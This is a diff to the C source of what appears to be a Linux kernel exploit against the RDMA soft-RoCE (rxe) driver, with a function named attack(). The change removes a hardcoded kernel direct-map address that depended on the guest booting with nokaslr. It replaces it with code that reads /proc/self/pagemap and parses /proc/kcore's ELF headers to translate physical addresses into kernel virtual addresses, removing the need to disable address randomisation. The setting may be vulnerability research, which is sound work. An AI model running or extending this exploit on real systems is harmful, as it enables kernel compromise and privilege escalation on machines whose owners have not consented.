@@ -10,6 +10,7 @@
 
 #include "rig.h"
 
+#include <elf.h>
 #include <fcntl.h>
 #include <rdma/ib_user_verbs.h>
 #include <rdma/rdma_user_rxe.h>
@@ -20,8 +21,6 @@
 #define DEPTH 15
 #define SGES 3
 #define DOORBELLS 12
-/* The guest boots with nokaslr. */
-#define DIRECT_MAP 0xffff888000000000UL
 
 struct ring {
 	struct rxe_queue_buf *header;
@@ -291,12 +290,22 @@ static void attack(void)
 
 static uint64_t address_in_kernel(void *page)
 {
-	int pagemap = open("/proc/self/pagemap", O_RDONLY);
-	uint64_t entry;
+	int pagemap = open("/proc/self/pagemap", O_RDONLY), core = open("/proc/kcore", O_RDONLY);
+	uint64_t entry, physical;
+	Elf64_Ehdr file;
+	Elf64_Phdr part;
 
 	must(pread(pagemap, &entry, 8, (uintptr_t)page / PAGE * 8) == 8);
+	physical = must(entry & ((1UL << 55) - 1)) * PAGE;
+	must(read(core, &file, sizeof(file)) == sizeof(file));
+	do {
+		must(file.e_phnum--);
+		must(read(core, &part, sizeof(part)) == sizeof(part));
+	} while (part.p_type != PT_LOAD || physical < part.p_paddr ||
+		 physical - part.p_paddr >= part.p_memsz);
 	close(pagemap);
-	return DIRECT_MAP + must(entry & ((1UL << 55) - 1)) * PAGE;
+	close(core);
+	return part.p_vaddr + physical - part.p_paddr;
 }
 
 int main(int argc, char **argv)
